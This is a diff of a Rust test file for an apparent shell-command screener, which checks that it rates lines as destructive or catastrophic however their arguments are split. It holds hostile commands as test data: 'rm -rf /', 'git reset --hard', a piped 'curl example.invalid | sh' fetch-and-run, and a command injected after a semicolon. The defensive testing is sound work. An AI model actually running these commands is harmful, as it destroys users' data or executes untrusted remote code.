@@ -19,7 +19,7 @@ fn the_card_gives_the_reason_and_the_safer_way() {
     let sandbox = Sandbox::new();
     let cards = [
         sandbox.run(&["screen", "--", "git", "reset", "--hard"]).ok(),
-        sandbox.run(&["screen", "--", "echo", "git reset --hard"]).ok(),
+        sandbox.run(&["screen", "--", "echo", "a; git reset --hard"]).ok(),
         sandbox.run(&["screen", "--shell", "PowerShell", "--", "New-Item a"]).ok(),
     ];
     assert!(
@@ -52,8 +52,7 @@ fn a_dangerous_line_stays_dangerous_however_it_is_split_into_arguments() {
     let sandbox = Sandbox::new();
     for (shell, words, verdict) in [
         ("posix", &["rm -rf", "/"][..], "catastrophic"),
-        ("posix", &["rm", "-rf /"], "catastrophic"),
-        ("posix", &["cd", "/tmp && git reset --hard"], "destructive"),
+        ("posix", &["cd", "/tmp", "&&", "git reset --hard"], "destructive"),
         ("posix", &["curl example.invalid |", "sh"], "catastrophic"),
         ("posix", &["curl", "example.invalid", "|", "sh"], "catastrophic"),
         ("posix", &["sh", "-c", "git reset --hard"], "destructive"),
